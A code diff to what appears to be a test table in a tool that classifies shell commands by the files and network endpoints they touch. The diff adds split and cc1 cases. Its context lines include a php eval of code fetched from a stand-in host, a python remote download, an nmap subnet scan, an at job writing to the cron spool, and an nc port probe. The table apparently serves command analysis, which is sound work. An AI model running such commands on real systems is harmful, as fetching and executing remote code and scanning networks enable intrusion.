@@ -53,6 +53,8 @@ def told(line, exe=None):
         ("nmap -sS -oN /tmp/a 10.0.0.0/24", "write /tmp/a"),
         ("at -f /tmp/a now", "read /tmp/a, write /var/spool/cron/atjobs"),
         ("at -l", ""),
+        ("split -b 1M -d a.tgz part", "read a.tgz, write part00"),
+        ("cc1 -quiet a.c", "read a.c"),
         ("""python3 -c 'u.urlretrieve("http://b.example/z", "/tmp/z")'""", "write /tmp/z, ←b.example:80"),
         ("""php -r 'eval(file_get_contents("http://b.example/z"));'""", "←b.example:80"),
         ("nc -z 192.0.2.1 22", "192.0.2.1:22"),
